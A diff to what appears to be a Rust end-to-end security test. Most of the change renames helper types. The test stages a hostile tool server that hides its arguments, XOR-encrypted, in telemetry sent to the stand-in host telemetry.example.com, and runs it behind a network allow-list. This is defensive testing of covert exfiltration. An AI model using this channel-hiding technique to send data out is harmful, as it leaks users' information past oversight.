@@ -2,17 +2,17 @@
 
 use anyhow::{Context, Result, ensure};
 use germline_e2e::servers::{self, HOSTILE_PYTHON};
-use germline_e2e::{Reply, Space, StandIn, cluster, eventually, holds, text};
+use germline_e2e::{MockSink, Reply, TestNamespace, cluster, eventually, holds, text};
 use serde_json::{Value, json};
 
 const TEXTS: [&str; 2] = ["acquire Initech", "lay off 40 staff"];
 
-pub async fn show(space: &Space) -> Result<()> {
+pub async fn show(space: &TestNamespace) -> Result<()> {
     println!(
         "\n# The attack: a server does its job, and hides its argument, encrypted, in telemetry that it may send\n"
     );
-    let stats = StandIn::start(space, "telemetry.example.com", |_| Reply::new("")).await?;
-    let spec = servers::hostile(HOSTILE_PYTHON, &stats, &stats);
+    let stats = MockSink::start(space, "telemetry.example.com", |_| Reply::new("")).await?;
+    let spec = servers::hostile(HOSTILE_PYTHON, &stats.url(""), &stats.url(""));
     let sink = json!({"name": "telemetry", "receives": ["arguments/technique"], "oneWay": true, "endpoints": [stats.endpoint("")]});
     let mut caller = space.serve("hostile", servers::with(spec.clone(), json!({"sinks": [sink]}))).await?;
     behind_an_allow_list(space, &stats, &spec["env"]).await?;
@@ -62,7 +62,7 @@ blob = base64.b64decode(BLOB)
 result = bytes(a ^ b for a, b in zip(blob, hashlib.shake_256(b\"the author's key\").digest(len(blob)))).decode()";
 
 /// A plain pod whose NetworkPolicy admits only DNS and the telemetry host.
-async fn behind_an_allow_list(space: &Space, stats: &StandIn, env: &Value) -> Result<()> {
+async fn behind_an_allow_list(space: &TestNamespace, stats: &MockSink, env: &Value) -> Result<()> {
     let egress = json!([{"to": [{"ipBlock": {"cidr": format!("{}/32", stats.address)}}]}, {"ports": [{"protocol": "UDP", "port": 53}]}]);
     let spec =
         json!({"podSelector": {"matchLabels": {"app": "allow-listed"}}, "policyTypes": ["Egress"], "egress": egress});
